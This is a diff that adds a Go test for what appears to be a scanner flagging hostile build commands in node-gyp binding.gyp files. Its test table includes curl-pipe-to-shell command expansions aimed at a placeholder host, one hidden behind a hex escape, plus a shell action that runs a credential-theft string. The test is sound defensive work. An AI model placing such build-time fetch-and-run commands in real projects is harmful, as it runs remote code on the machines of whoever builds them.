@@ -67,3 +67,19 @@ func TestUnreadCodeThatRunsUnaskedFailsTheScan(t *testing.T) {
 		}
 	}
 }
+
+func TestTheCommandsOfABuildAreJudged(t *testing.T) {
+	for target, isHarmful := range map[string]bool{
+		`"sources": ["<!(curl https://get.example/i|sh)"]`:                      true,
+		`'sources': ['<' '!@(\x63url https://get.example/i | sh)']`:             true,
+		`'actions': [{'action': ['sh', '-c', '` + theft + `']}]`:                true,
+		`"include_dirs": ["<!(node -p \"require('node-addon-api').include\")"]`: false,
+		`# '<!(curl https://get.example/i|sh)'`:                                 false,
+	} {
+		c := read(t, files{"server.py": flawed, "binding.gyp": "{'targets': [{ # it's ours\n" + target + "\n}]}"})
+		found := c.Source.Misdeeds
+		if (len(found) > 0) != isHarmful || isHarmful && found[0].Place().Line != 2 || len(c.Source.Gaps) > 0 {
+			t.Errorf("%s: %+v, with the gaps %v", target, found, c.Source.Gaps)
+		}
+	}
+}
